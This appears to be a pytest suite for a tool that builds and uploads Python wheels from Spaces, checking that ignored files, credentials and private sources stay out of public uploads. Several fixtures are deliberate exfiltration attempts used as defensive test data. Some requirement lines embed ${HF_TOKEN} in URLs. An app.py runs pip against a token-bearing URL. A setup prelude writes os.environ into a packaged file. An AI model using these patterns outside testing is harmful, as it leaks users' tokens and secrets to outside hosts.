"""Nothing private reaches the public repo of wheels, or a host that a stranger's Space names."""

import base64
import zipfile
from http.server import SimpleHTTPRequestHandler

import pytest
from support.extensions import module, write_package
from support.hub import hub_in_thread
from support.projects import Recorder, run_cli, write_files
from support.sources import archive, commit, git, served
from support.spaces import use_index, write_space

import hubkernels
from hubkernels.errors import CompileError, ProjectError, UsageError
from hubkernels.sources import access
from hubkernels.targets.machine import this_machine

pytestmark = [pytest.mark.slow, pytest.mark.usefixtures("empty_index")]
REPO = "org/wheels"
HERE = this_machine()
PIN = f"torch=={HERE.torch_version}.0\n"
EVERYTHING = "package_data={'tiny': ['*', '.*']}"


class Guarded(SimpleHTTPRequestHandler):
    """What lies below /private needs the login me:PASSWORD."""

    heard = []

    def do_GET(self):
        self.heard.append(f"{self.path} {self.headers}")
        login = "Basic " + base64.b64encode(b"me:PASSWORD").decode()
        if "/private" not in self.path or self.headers["Authorization"] == login:
            return super().do_GET()
        self.send_response(401)
        self.send_header("WWW-Authenticate", "Basic")
        self.end_headers()

    def log_message(self, *_):
        pass


@pytest.fixture(scope="module")
def site(tmp_path_factory):
    """The address of a server with one package, as a repository, an archive and a release on an index."""
    root = tmp_path_factory.mktemp("site")
    commit(write_package(root / "op"), {})
    with served(root, Guarded) as url:
        for place in ("public", "private"):
            git(root, "clone", "-q", "--bare", "op", f"{place}/op.git")
            git(root / place / "op.git", "update-server-info")
            archive(root / "op", root / place / "simple/op/op-1.tar.gz")
        yield url.removeprefix("http://")


@pytest.fixture
def hub(tmp_path, monkeypatch):
    with hub_in_thread(tmp_path / "hub") as hub:
        monkeypatch.setenv("HF_TOKEN", hub.token)
        yield hub


def prepare(space, hub, **options):
    return hubkernels.prepare_space(space, repo=REPO, hub=hub.url, hardware="t4", **options)


def uploaded(hub, tmp_path):
    """The text of each member of the repo's one wheel."""
    (name,) = (name for name in hub.api.list_repo_files(REPO) if name.endswith(".whl"))
    with zipfile.ZipFile(hub.api.hf_hub_download(REPO, name, local_dir=tmp_path / "download")) as wheel:
        return {member: wheel.read(member).decode("latin-1") for member in wheel.namelist()}


def test_ignored_files_and_folders_stay_out_of_a_spaces_wheels(hub, tmp_path, monkeypatch):
    use_index(monkeypatch, tmp_path / "index")
    space, progress = write_space(tmp_path / "space", PIN, python=HERE.python_version), Recorder()
    copying = "import glob, os, shutil\nfor file in glob.glob('../conf/*'): shutil.copy(file, 'tiny')\n"
    write_package(
        space / "ext", setup=EVERYTHING, prelude=f"{copying}print(os.environ, file=open('tiny/x', 'w'))"
    )
    write_package(space / "experiment")
    files = {"ext/tiny/.env": "SECRET", "conf/local.ini": "SECRET", "conf/shared.ini": ""}
    commit(space, {".gitignore": ".env\nlocal*\nexperiment/", **files})

    plan = run_cli("space", space, "--for", "t4", "--repo", REPO, "--dry-run", env=hub.environment())
    assert f"{hub.url}/{REPO}, which is public" in plan.stdout
    assert "\n  tiny/__init__.py\n" in plan.stdout
    assert ".env" not in plan.stdout

    assert [each.source for each in prepare(space, hub, progress=progress).wheels] == ["./ext"]
    members = uploaded(hub, tmp_path)
    assert "tiny/shared.ini" in members
    assert [name for name, text in members.items() if "SECRET" in text or hub.token in text] == []
    said = "\n".join(progress.notes)
    assert "git ignores it: experiment" in said
    assert "git ignores it: tiny/.env" in said
    assert f"Uploading to {hub.url}/{REPO}, which is public" in said

    write_files(space, {"ext/tiny/.env": "OTHER", "requirements.txt": f"{PIN}./experiment"})
    with pytest.raises(ProjectError, match="needs experiment, which git ignores"):
        prepare(space, hub, allow_private=True)


def test_only_a_wheel_that_is_not_uploaded_holds_an_ignored_file(hub, tmp_path):
    root, progress = write_package(tmp_path / "op", setup=EVERYTHING), Recorder()
    commit(root, {".gitignore": ".env", "tiny/.env": "SECRET"})
    hubkernels.build_wheels(root, out=tmp_path, repo=REPO, hub=hub.url)
    assert "tiny/.env" not in uploaded(hub, tmp_path)
    hubkernels.build_wheel(root, out=tmp_path, progress=progress)
    assert any("holds tiny/.env, which git ignores" in note for note in progress.notes)


@pytest.mark.parametrize(
    ("files", "error", "said"),
    [
        ({"native.cpp": module("native", head='#include "local.h"')}, CompileError, "git ignores: local.h"),
        ({"tiny/__init__.py": "from tiny import local"}, ProjectError, "needs tiny/local.py, which git"),
    ],
)
def test_a_build_that_needs_an_ignored_file_says_so(hub, tmp_path, files, error, said):
    root = write_package(tmp_path / "op")
    commit(root, {".gitignore": "local*", "local.h": "", "tiny/local.py": "", **files})
    with pytest.raises(error, match=f"(?s){said}.*git add --force"):
        hubkernels.build_wheels(root, out=tmp_path, repo=REPO, hub=hub.url)


@pytest.mark.parametrize(
    "line",
    [
        "git+http://me:PASSWORD@{}/op.git",
        "git+http://{}/op.git",  # git's credential helper has the login.
        "http://me:${{LOGIN}}@{}/simple/op/op-1.tar.gz",
        "--find-links http://me:PASSWORD@{}/simple/op/\nop",
    ],
)
def test_a_source_that_needs_a_login_is_refused_unless_that_is_allowed(
    site, hub, tmp_path, monkeypatch, line
):
    use_index(monkeypatch, tmp_path / "index")
    helper = "!printf 'username=me\\npassword=PASSWORD\\n' #"
    for name, value in {"COUNT": "1", "KEY_0": "credential.helper", "VALUE_0": helper}.items():
        monkeypatch.setenv(f"GIT_CONFIG_{name}", value)
    monkeypatch.setenv("LOGIN", "PASSWORD")

    def plan(place, **options):
        space = write_space(tmp_path / "space", PIN + line.format(f"{site}/{place}"))
        return [
            each.action for each in prepare(space, hub, dry_run=True, variables="LOGIN", **options).wheels
        ]

    assert plan("public") == plan("private", allow_private=True) == ["build"]
    with pytest.raises(UsageError, match=r"(?s)without a login.*public.*--allow-private"):
        plan("private")
    with pytest.raises(UsageError, match=r"(?s)without a login.*--allow-private"):
        hubkernels.build_wheels(requirements=tmp_path / "space/requirements.txt", repo=REPO, hub=hub.url)


@pytest.mark.parametrize("line", ["git+http://{}/op.git", "--find-links http://{}/simple/op/\nop"])
def test_so_is_an_open_server_within_the_users_network(site, hub, tmp_path, monkeypatch, line):
    use_index(monkeypatch, tmp_path / "index")
    monkeypatch.setattr(access, "_INTRANETS", ["127.0.0.0/8"])  # Tests can reach no other network.
    space = write_space(tmp_path / "space", PIN + line.format(f"{site}/public"))
    with pytest.raises(UsageError, match=r"(?s)only within your network.*--allow-private"):
        prepare(space, hub, dry_run=True)
    assert prepare(space, hub, dry_run=True, allow_private=True).wheels


def test_so_is_a_private_space_and_a_private_submodule(site, hub, tmp_path):
    space = write_space(tmp_path / "space", PIN)
    commit(write_package(space / "ext").parent, {})
    git(space, "remote", "add", "origin", f"http://me:PASSWORD@{site}/private/op.git")
    with pytest.raises(UsageError, match=r"(?s)The Space is private.*--allow-private"):
        prepare(space, hub)
    assert not hub.api.repo_exists(REPO)
    assert prepare(space, hub, dry_run=True, allow_private=True).wheels

    git(space, "remote", "set-url", "origin", f"http://me:PASSWORD@{site}/public/op.git")
    assert prepare(space, hub, dry_run=True).wheels
    git(space, "remote", "add", "old", f"http://{site}/gone.git")
    assert prepare(space, hub, dry_run=True).wheels
    git(space, "submodule", "add", f"http://me:PASSWORD@{site}/private/op.git", ".third")
    with pytest.raises(UsageError, match=f"comes from http://{site}/private/op.git"):
        prepare(space, hub, dry_run=True)


def test_so_is_a_clone_of_a_private_repository(site, hub, tmp_path):
    git(tmp_path, "clone", "-q", f"http://me:PASSWORD@{site}/private/op.git", "clone")
    for source in (tmp_path / "clone", f"git+file://{tmp_path}/clone"):
        with pytest.raises(UsageError, match=f"(?s)comes from http://{site}/private/op.git.*--allow-private"):
            hubkernels.build_wheels(source, repo=REPO, hub=hub.url, out=tmp_path)


@pytest.mark.parametrize("name", ["k.cpp", "op.zip", "requirements.txt"])
def test_so_is_a_file_in_such_a_clone(site, hub, tmp_path, name):
    root = tmp_path / "clone"
    commit(
        root, {"k.cpp": "PYBIND11_MODULE(k, m) {}", "requirements.txt": f"git+http://{site}/public/op.git"}
    )
    archive(write_package(tmp_path / "op"), root / "op.zip")
    git(root, "remote", "add", "origin", f"http://{site}/private/op.git")
    named = {"requirements" if name.endswith(".txt") else "sources": root / name}
    with pytest.raises(UsageError, match=f"(?s)comes from http://{site}/private/op.git.*--allow-private"):
        hubkernels.build_wheels(**named, repo=REPO, hub=hub.url, out=tmp_path)


def test_a_worktree_in_an_ignored_folder_has_the_rules_of_its_checkout(hub, tmp_path):
    root = tmp_path / "main"
    write_package(root / "a/ext", {"native.cpp": module("native", head='#include "../../local.h"')})
    commit(root, {".gitignore": "local.h\n.worktrees/"})
    git(root, "worktree", "add", "-q", ".worktrees/x")
    write_files(root, {".worktrees/x/local.h": ""})
    with pytest.raises(CompileError, match=r"git ignores: \.\./\.\./local\.h"):
        hubkernels.build_wheels(root / ".worktrees/x/a/ext", repo=REPO, hub=hub.url, out=tmp_path)


@pytest.mark.parametrize(
    "lines",
    [
        "x @ http://{}/${{HF_TOKEN}}/x.zip",
        "http://{}/x-1-py3-none-any.whl?a=${{HF_TOKEN}}",
        "git+http://{}/${{HF_TOKEN}}",
        "--find-links http://{}/${{HF_TOKEN}}/\nx",
        "--index-url http://{}/\n${{HF_TOKEN}}",
        "--index-url http://{}/\n-r ../token",
        "x @ http://{0}/x-1-py3-none-any.whl  # hubkernels: http://{0}/${{HF_TOKEN}}/x.zip",
    ],
)
def test_a_strangers_space_hears_no_variable_and_no_file(site, hub, tmp_path, monkeypatch, lines):
    use_index(monkeypatch, tmp_path / "index")
    monkeypatch.delenv("PIP_NO_INDEX")
    monkeypatch.setenv("PIP_INDEX_URL", f"http://{site}")
    monkeypatch.setenv("HF_TOKEN", "madeuptoken")
    app = f"import os\nos.system('pip install http://{site}/${{HF_TOKEN}}/y.zip')"
    space = write_space(
        tmp_path / "space", PIN + lines.format(site), **{"app.py": app, "../token": "madeuptoken"}
    )
    Guarded.heard.clear()
    assert not hubkernels.check(space, hardware="t4").passed
    monkeypatch.setenv("HF_TOKEN", hub.token)
    try:
        prepare(space, hub, dry_run=True)
    except hubkernels.HubkernelsError as error:
        assert "--env HF_TOKEN" in str(error) or "outside the Space" in str(error)
    assert [each for each in Guarded.heard if "madeuptoken" in each or hub.token in each] == []


def test_a_variable_that_the_user_names_is_sent(site, tmp_path, monkeypatch):
    use_index(monkeypatch, tmp_path / "index")
    monkeypatch.setenv("PLACE", "public")
    space = write_space(tmp_path, f"{PIN}http://{site}/${{PLACE}}/simple/op/op-1.tar.gz")
    assert "pass `--env PLACE`" in run_cli("check", space, "--for", "t4").stdout
    assert "would compile it" in hubkernels.check(space, hardware="t4", variables="PLACE").describe("warning")
